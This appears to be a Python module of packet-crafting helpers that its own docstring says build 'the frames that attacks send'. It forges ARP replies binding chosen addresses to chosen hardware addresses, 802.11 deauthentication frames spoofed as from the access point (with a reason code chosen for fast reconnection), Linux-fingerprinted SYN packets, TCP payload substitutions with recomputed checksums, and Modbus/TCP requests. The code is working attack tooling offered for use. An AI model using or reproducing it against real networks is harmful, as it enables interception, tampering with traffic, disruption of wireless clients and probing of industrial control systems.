"""Build and read the frames that attacks send, where Scapy would be too slow for each one."""

import socket
import struct
from typing import NamedTuple

from scapy.layers.l2 import ARP, Ether
from scapy.utils import checksum

IPV4, TCP = b"\x08\x00", 6
BROADCAST = b"\xff" * 6
SYN = 0x02


class Segment(NamedTuple):
    """A TCP segment, as found in an Ethernet frame."""

    source: str
    target: str
    source_port: int
    target_port: int
    flags: int
    payload: bytes


def addresses(frame: bytes) -> tuple[str, str] | None:
    """An IPv4 frame's source and target."""
    if frame[12:14] != IPV4:
        return None
    return socket.inet_ntoa(frame[26:30]), socket.inet_ntoa(frame[30:34])


def segment(frame: bytes) -> Segment | None:
    """The TCP segment in a frame, if it has one."""
    if not (ends := addresses(frame)) or frame[23] != TCP:
        return None
    ports = struct.unpack_from(">HH", frame, 34)
    return Segment(*ends, ports[0], ports[1], frame[47], frame[34 + 4 * (frame[46] >> 4) :])


def with_payload(frame: bytes, payload: bytes) -> bytes:
    """A TCP frame with its payload replaced by one of the same length."""
    return frame[:34] + _summed(frame[26:34], frame[34 : -len(payload)] + payload)


def syn(macs: bytes, source: str, target: str, port: int, noise: bytes) -> bytes:
    """A connection request with Linux's usual options. `noise` is 12 random bytes."""
    ends = socket.inet_aton(source) + socket.inet_aton(target)
    source_port = 32768 + int.from_bytes(noise[:2], "big") % 28232
    tcp = struct.pack(">HH4sIBBHHH", source_port, port, noise[2:6], 0, 0xA0, SYN, 64240, 0, 0)
    tcp += b"\x02\x04\x05\xb4\x04\x02\x08\x0a" + noise[6:10] + b"\0\0\0\0\x01\x03\x03\x07"
    ip = struct.pack(">BBH2sHBBH", 0x45, 0, 20 + len(tcp), noise[10:], 0x4000, 64, TCP, 0) + ends
    return macs + IPV4 + ip[:10] + struct.pack(">H", checksum(ip)) + ends + _summed(ends, tcp)


def arp(
    operation: str, *, sender: bytes, to: bytes, claim: tuple[str, bytes], target: str
) -> bytes:
    """A `who-has` or an `is-at`, in which the `claim` binds an address to a hardware address."""
    known = bytes(6) if to == BROADCAST else to
    message = ARP(
        op=operation, psrc=claim[0], hwsrc=claim[1].hex(":"), pdst=target, hwdst=known.hex(":")
    )
    return bytes(Ether(src=sender.hex(":"), dst=to.hex(":")) / message)


def deauthentication(station: bytes, bssid: bytes) -> bytes:
    """An 802.11 frame, as from the access point, that ends a station's association.

    Its reason is 2. After the better-known 7, wpa_supplicant reconnects at once without a scan.
    """
    return b"\xc0\0\0\0" + station + bssid + bssid + b"\0\0\x02\0"


def _summed(ends: bytes, tcp: bytes) -> bytes:
    blank = tcp[:16] + b"\0\0" + tcp[18:]
    total = checksum(ends + struct.pack(">HH", TCP, len(tcp)) + blank)
    return tcp[:16] + struct.pack(">H", total) + tcp[18:]


def modbus_function(message: bytes) -> int:
    """A Modbus/TCP message's function code, or 0 if it is too short to have one."""
    return int.from_bytes(message[7:8])


def modbus_read(number: int, function: int, address: int, count: int) -> bytes:
    """The `number`th request of a client, to unit 1."""
    return struct.pack(">HHHBBHH", number % 65536, 0, 6, 1, function, address, count)
